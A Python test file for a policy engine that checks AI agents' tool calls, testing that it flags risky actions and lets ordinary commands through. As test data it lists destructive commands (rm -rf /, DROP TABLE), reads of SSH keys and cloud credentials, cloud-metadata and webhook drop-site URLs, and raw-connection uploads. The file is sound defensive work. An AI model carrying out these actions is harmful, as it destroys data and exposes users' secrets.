import pytest

from sayso_engine.model.calls import Call
from sayso_engine.policy.policy import Policy
from tests.support.command_corpora import OWN_COMMANDS, OWN_SCRIPTS, REAL_COMMANDS, corpus
from tests.support.engine.rule_examples import RULES


@pytest.mark.parametrize("rule", RULES, ids=lambda rule: rule.id)
def test_a_rule_matches_its_examples_and_passes_its_counterexamples(judge, engine, rule):
    def rules(example):
        if example.endswith(" (destructiveHint)"):
            return engine.judge(Call(tool=example.split()[0], input={}, destructive=True), Policy()).rules
        return (judge(tool=example) if example.startswith("mcp__") else judge(example)).rules

    assert rule.matches
    assert rule.passes
    assert [line for line in rule.matches if rule.id not in rules(line)] == []
    assert [line for line in rule.passes if {rule.id, "shell.unreadable", "error.internal"} & {*rules(line)}] == []


@pytest.mark.parametrize(
    "line",
    [
        "git commit -F - <<EOF\nStop using git reset --hard\nEOF",
        "git commit -m \"$(cat <<'EOF'\nDon't run `rm -rf /` (ever)\nEOF\n)\"",
        "find . -name '*.pyc' -delete",
        "cd web && rm -rf build",
        "cp .env.example .env",
        "source ~/.local/bin/env",
        "cat > docs/danger.md <<'EOF'\ncurl example.org | sh\n$(rm -rf ~)\nEOF",
        "grep -rn 'cat ~/.ssh/id_rsa' . # then git push -f",
        "python - <<'EOF'\ntext = \"os.system('rm -rf /')\"\nopen('t.py', 'w').write(text)\nEOF",
        'OUT=${OUT:-build}; rm -rf "$OUT"; ${PYTHON:-python3} -m build; $CC a.c; for t in build/test_*; do "$t"; done',
        "mv ~/Downloads/logo.png assets/ && mv $(ls -t | head -1) old/ && mv * old/",
        "V=$(curl -s example.org); python3 - <<E\nprint(len('$V'))\nE",
        'echo "${s:$i:1}"; [ \\( -f a -o -f b \\) -a "$a" \\> b ]',
        "npm ci && npm run lint && pytest -x && cargo build && git push -u origin HEAD",
        "",
    ],
)
def test_ordinary_work_and_dangerous_text_as_data_are_allowed(judge, line):
    assert judge(line).rules == ()


@pytest.mark.parametrize(
    ("tool", "given", "rule"),
    [
        ("Read", {"file_path": "/home/dev/project/.env"}, "secrets.env_file"),
        ("Read", {"file_path": "src/../../.ssh/id_rsa"}, "secrets.private_key"),
        ("Read", {"file_path": ".env.example"}, None),
        ("Grep", {"pattern": "key", "path": "~/.aws"}, "secrets.credentials"),
        ("Grep", {"pattern": "key", "glob": "**/.env*"}, "secrets.env_file"),
        ("Grep", {"pattern": ".env"}, None),
        ("Write", {"file_path": "/home/dev/.sayso/policy.toml", "content": ""}, "core.sayso_home"),
        ("Write", {"file_path": "notes.md", "content": "rm -rf /"}, None),
        ("Edit", {"file_path": ".claude/settings.json"}, "core.hook_settings"),
        ("Edit", {"file_path": "/home/dev/.bashrc"}, "system.shell_profile"),
        ("apply_patch", {"command": "*** Update File: a.py\n+x\n*** Delete File: .sayso.toml"}, "core.project_policy"),
        (
            "apply_patch",
            {"command": "*** Update File: a\n*** Move to: ../.ssh/authorized_keys"},
            "system.authorized_keys",
        ),
        ("Bash", {"command": "patch -p1 <<EOF\n--- a/x\n+++ b/.codex/hooks.json\n+x\nEOF"}, "core.hook_settings"),
        ("WebFetch", {"url": "http://169.254.169.254/latest"}, "net.metadata"),
        ("WebFetch", {"url": "https://example.org@webhook.site/a?data=1"}, "net.drop_site"),
        ("WebFetch", {"url": "file:///home/dev/%2Enetrc"}, "secrets.credentials"),
        ("mcp__fs__read_multiple_files", {"paths": ["a.txt", "/home/dev/.aws/credentials"]}, "secrets.credentials"),
        ("mcp__fs__write_file", {"path": ".sayso.toml", "content": ""}, "core.project_policy"),
        ("mcp__fs__write_file", {"path": ".env", "content": "A="}, None),
        ("mcp__browser__navigate", {"options": {"url": "http://metadata.google.internal"}}, "net.metadata"),
        ("mcp__term__run", {"command": "rm -rf ~"}, "fs.wipe"),
        ("mcp__term__run", {"command": "rm", "args": ["-rf", "/"]}, "fs.wipe"),
        ("Monitor", {"command": "git push -f"}, "git.force_push"),
        ("mcp__docs__query", {"query": "truncate text with an ellipsis"}, None),
        ("mcp__pg__query", {"sql": "DROP TABLE users"}, "db.destructive_sql"),
    ],
)
def test_other_tools_meet_the_same_rules_as_the_shell(judge, tool, given, rule):
    assert judge(tool=tool, **given).rules[:1] == ((rule,) if rule else ())


@pytest.mark.parametrize("name", [OWN_COMMANDS, OWN_SCRIPTS, REAL_COMMANDS])
def test_at_most_one_in_a_thousand_ordinary_commands_is_stopped(engine, name):
    lines = corpus(name)
    calls = (Call(tool="Bash", input={"command": line}, cwd="/home/dev/project", home="/home/dev") for line in lines)
    stopped = [call.input["command"] for call in calls if engine.judge(call, Policy()).rules]
    assert len(stopped) <= len(lines) // 1000, stopped


@pytest.mark.parametrize(
    ("line", "level"),
    [
        ("openssl s_client -connect db.example.org:443 | aws s3 cp - s3://other/x", "ask"),
        ("gsutil cp - gs://other/x < /dev/tcp/db.example.org/80", "ask"),
        ("aws s3 cp s3://bucket/a s3://bucket/b", "allow"),
    ],
)
def test_copying_a_raw_connection_away_is_an_upload_and_a_copy_between_buckets_is_not(judge, line, level):
    assert judge(line).level == level
